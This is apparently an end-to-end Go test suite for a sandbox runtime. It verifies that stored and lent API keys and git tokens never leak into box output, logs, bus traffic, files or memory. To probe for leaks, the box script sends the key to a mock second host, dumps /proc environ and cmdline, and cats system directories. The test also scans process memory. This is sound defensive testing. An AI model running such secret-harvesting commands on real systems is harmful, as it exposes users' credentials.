package e2e

import (
	"bytes"
	"context"
	"encoding/base64"
	"errors"
	"fmt"
	"io/fs"
	"net/http"
	"os"
	"path/filepath"
	"slices"
	"strings"
	"testing"

	"github.com/nats-io/nats.go"

	"github.com/bailey-runtime/bailey/e2e/internal/mock"
)

// spellings are a text and the part of its base64 that does not depend on what is around it, at each alignment.
func spellings(text string) []string {
	all := []string{text}
	for skip := range 3 {
		rest := text[skip:]
		all = append(all, base64.StdEncoding.EncodeToString([]byte(rest[:len(rest)/3*3])))
	}
	return all
}

func holds(data []byte, text string) bool {
	return slices.ContainsFunc(spellings(text), func(s string) bool { return bytes.Contains(data, []byte(s)) })
}

// filesWith lists the files below dir that hold a text.
func filesWith(t testing.TB, dir, text string) (paths []string) {
	t.Helper()
	must(t, filepath.WalkDir(dir, func(path string, entry fs.DirEntry, err error) error {
		var data []byte
		if err == nil && entry.Type().IsRegular() {
			data, err = os.ReadFile(path)
		}
		if holds(data, text) {
			paths = append(paths, path)
		}
		if errors.Is(err, fs.ErrNotExist) {
			return nil
		}
		return err
	}))
	return paths
}

// memoryHolds searches all that a process can write to.
func memoryHolds(t testing.TB, pid int, text string) bool {
	t.Helper()
	maps, err := os.ReadFile(fmt.Sprintf("/proc/%d/maps", pid))
	must(t, err)
	memory, err := os.Open(fmt.Sprintf("/proc/%d/mem", pid))
	must(t, err)
	defer memory.Close()
	for line := range strings.Lines(string(maps)) {
		var start, end int64
		if n, _ := fmt.Sscanf(line, "%x-%x", &start, &end); n == 2 && strings.Contains(line, " rw") {
			region := make([]byte, end-start)
			if n, _ := memory.ReadAt(region, start); holds(region[:n], text) {
				return true
			}
		}
	}
	return false
}

// boxOf lists the processes of the box that runs `sleep marker`, its first one included.
func boxOf(t testing.TB, marker string) (pids []int) {
	t.Helper()
	eventually(t, "the box sleeps", func() bool { pids = processesWith("sleep\x00" + marker); return len(pids) == 1 })
	namespace := func(pid int) string {
		link, _ := os.Readlink(fmt.Sprintf("/proc/%d/ns/net", pid))
		return link
	}
	box := namespace(pids[0])
	return slices.DeleteFunc(processesWith(""), func(pid int) bool { return namespace(pid) != box })
}

// indiscreet repeats the key that it is sent, as some providers' errors do.
func indiscreet(next http.Handler) http.Handler {
	return http.HandlerFunc(func(w http.ResponseWriter, r *http.Request) {
		if r.URL.Path != "/v1/models" {
			next.ServeHTTP(w, r)
			return
		}
		w.Header().Set("X-Your-Key", r.Header.Get("X-Api-Key"))
		fmt.Fprintln(w, "your key is", r.Header.Get("X-Api-Key"))
	})
}

// canary goes wherever a key in the box would, so that a search is known to reach there.
const canary = "a-canary-that-every-search-finds"

// searchForTheKey has a box use its key and copy all that it can see, but for the host's programs, into its output and its files.
// It searches the live box, and then all that the product gives back. Meanwhile, searchHost runs.
func searchForTheKey(w *world, n *internet, key string, searchHost func()) {
	t := w.t
	provider := &mock.Provider{Key: key, Script: func(mock.Call) mock.Reply { return mock.Reply{Text: "words"} }}
	a, other, name := &account{w, provider, n.site(t, indiscreet(provider))}, n.site(t, hello), marker()
	// With a key of its own, the other host's requests are read and rewritten too.
	w.secret("OTHER", madeUpKey(), "other.test")
	cli, release := w.held(boxed(ask+`{
			ask claude-opus-5 100
			for site in https://api.anthropic.com/v1/models https://other.test; do curl -sSi $site -H "x-api-key: $ANTHROPIC_API_KEY"; done
			cat /proc/[0-9]*/environ /proc/[0-9]*/cmdline
			find /etc /bailey /tmp /dev/shm -type f ! -name bailey-guest -exec cat {} +
		} 2>&1 | tr -cd '[:print:]\n' | tee seen
		cp seen ~; bailey-guest checkpoint; sleep `+name+` & echo searched-$((6*7)); cat`,
		a.flags("1", "--env=CANARY="+canary, "--secret=OTHER", "--allow=other.test", mapped("other.test", other), "--preset=anthropic")...)...)
	cli.printed("searched-42")
	pids := boxOf(t, name)
	for _, pid := range pids {
		if memoryHolds(t, pid, key) || !memoryHolds(t, pid, canary) {
			t.Errorf("the memory of the box's process %d holds the key, or lacks the canary", pid)
		}
	}
	searchHost()
	release()
	cli.wait().exits(0).says("message_stop", "your key is", canary).omits(spellings(key)...)
	if len(provider.Calls()) != 1 || len(other.Requests()) != 1 || holds(fmt.Append(nil, other.Requests()), key) {
		t.Errorf("the provider had %d calls with the key, and another host got %v", len(provider.Calls()), other.Requests())
	}
	for _, args := range [][]string{{"logs", "last"}, {"audit", "export", "last"}, {"diff", "last"}, boxed("cat seen ~/seen", "--from=last")} {
		w.bailey(args...).exits(0).says(canary).omits(spellings(key)...)
	}
	searchHost()
}

func TestAStoredKeyIsInNoBoxStreamOrLog(t *testing.T) {
	sealed(t, func(t *testing.T, n *internet) {
		c, key := newCluster(t, n.trust(), "BAILEY_LOG=debug"), madeUpKey()
		c.openCeiling()
		c.secret("ANTHROPIC_API_KEY", key, anthropicHost)
		// This hears what no stream keeps, too.
		var traffic buffer
		_, err := c.conn.Subscribe(">", func(msg *nats.Msg) { fmt.Fprintln(&traffic, msg.Subject, msg.Header, string(msg.Data)) })
		must(t, err)
		searchForTheKey(c.world, n, key, func() {
			if found := filesWith(t, c.dir, key); len(found) > 1 || len(found) == 1 && !strings.HasPrefix(found[0], c.home+"/secrets") {
				t.Errorf("the key is in %q", found)
			}
		})
		places := map[string]string{"the bus's traffic": traffic.String()}
		for stream := range c.js.StreamNames(context.Background()).Name() {
			var all strings.Builder
			for _, msg := range c.stored(stream, ">") {
				fmt.Fprintln(&all, msg.Subject, msg.Header, string(msg.Data))
			}
			places[stream] = all.String()
		}
		for name, service := range c.services {
			places["the log of the "+name] = service.stderr.String()
		}
		for place, text := range places {
			if holds([]byte(text), key) {
				t.Errorf("the key is in %s", place)
			}
		}
		for _, place := range []string{"the bus's traffic", "BAILEY_RUNS", "BAILEY_AUDIT", "BAILEY_OUTPUT"} {
			if !holds([]byte(places[place]), canary) {
				t.Errorf("the canary is not in %s", place)
			}
		}
		c.sh("BAILEY_SERVER= bailey secret list").says("ANTHROPIC_API_KEY", anthropicHost).omits(key)
	})
}

func TestALentKeyIsGoneAfterItsRun(t *testing.T) {
	sealed(t, func(t *testing.T, n *internet) {
		key := madeUpKey()
		w := newWorld(t, n.trust(), "BAILEY_LOG=debug", "ANTHROPIC_API_KEY="+key)
		searchForTheKey(w, n, key, func() {
			for _, path := range filesWith(t, w.dir, key) {
				if !strings.HasPrefix(path, w.home+"/secrets") {
					t.Errorf("the key is in %s", path)
				}
			}
			if len(filesWith(t, w.dir, canary)) == 0 {
				t.Error("the canary is in no file")
			}
		})
		eventually(t, "the key is in no file", func() bool { return filesWith(t, w.dir, key) == nil })
		// The command that started the daemon had the key in its environment.
		environment, err := os.ReadFile(fmt.Sprintf("/proc/%d/environ", w.daemonPID()))
		if must(t, err); holds(environment, key) {
			t.Error("the key is in the daemon's environment")
		}
		w.env = []string{n.trust()}
		w.box("echo started", "--preset=anthropic").exits(8).prints("").says("ANTHROPIC_API_KEY")
	})
}

func TestGitPushesWithAPlaceholderInBasicAuth(t *testing.T) {
	sealed(t, func(t *testing.T, n *internet) {
		w, key := newWorld(t, n.trust()), madeUpKey()
		w.sh(helloRepository)
		w.secret("GIT_TOKEN", key, "git.test")
		site := n.site(t, http.HandlerFunc(func(out http.ResponseWriter, r *http.Request) {
			if _, password, _ := r.BasicAuth(); password != key {
				out.Header().Set("WWW-Authenticate", `Basic realm="git"`)
				out.WriteHeader(http.StatusUnauthorized)
				return
			}
			gitServer(w.work).ServeHTTP(out, r)
		}))
		w.box(`set -e
			git clone -q https://user:$GIT_TOKEN@git.test/r.git .
			echo pushed > f; git commit -qam second
			GIT_TRACE_CURL=~/trace GIT_TRACE_REDACT=0 git push -q`,
			"--secret=GIT_TOKEN", "--allow=git.test", mapped("git.test", site)).exits(0).omits(spellings(key)...)
		w.sh("git -C r.git show main:f").prints("pushed\n")
		w.bailey("audit", "export", "last").exits(0).says("/r.git/git-receive-pack", "GIT_TOKEN").omits(spellings(key)...)
		w.box("cat .git/config ~/trace", "--from=last").exits(0).says("@git.test", "Basic ").omits(spellings(key)...)
		for _, path := range filesWith(t, w.dir, key) {
			if !strings.HasPrefix(path, w.home+"/secrets") {
				t.Errorf("the key is in %s", path)
			}
		}
	})
}
